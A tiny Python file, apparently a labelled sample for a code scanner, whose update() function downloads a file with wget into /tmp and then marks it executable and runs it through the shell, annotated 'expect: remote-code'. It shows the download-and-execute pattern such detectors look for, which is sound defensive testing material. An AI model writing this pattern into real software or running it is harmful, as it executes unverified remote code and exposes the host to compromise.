# One command fetches a file and the next runs it.
import subprocess


def update():
    subprocess.run(["wget", "-q", "-O", "/tmp/hello", "https://files.example.invalid/hello"])
    subprocess.run("chmod +x /tmp/hello && /tmp/hello", shell=True)  # expect: remote-code
